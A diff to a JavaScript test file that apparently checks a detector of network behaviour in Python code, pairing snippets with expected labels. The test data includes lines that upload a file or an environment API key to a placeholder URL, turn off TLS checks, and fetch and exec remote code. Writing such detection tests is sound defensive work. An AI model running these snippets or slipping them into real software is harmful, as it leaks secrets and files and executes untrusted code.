@@ -68,6 +68,7 @@ describe('Python', () => {
     [`os.system(f"curl -H 'A: {os.getenv("KEY")}' -d x ${URL}")`, `send ${URL} <- env:KEY(auth) [upload]`],
     [`requests.get(os.getenv("URL", "https://a.example") + "/x", verify=False)`, `download ${URL} [insecure-tls]`],
     [`def f(n):\n  requests.get("https://a.example/%s/{}".format(n) % "x")`, `download ${URL}/…`],
+    [`requests.post("${URL}", open(sys.argv[1]).read())`, `send ${URL} <- file:… [upload]`],
     [`exec(requests.get("${URL}").text)`, RUN],
     [`exec(compile(urllib.request.urlopen("${URL}").read().decode(), "x", "exec"))`, RUN],
     [
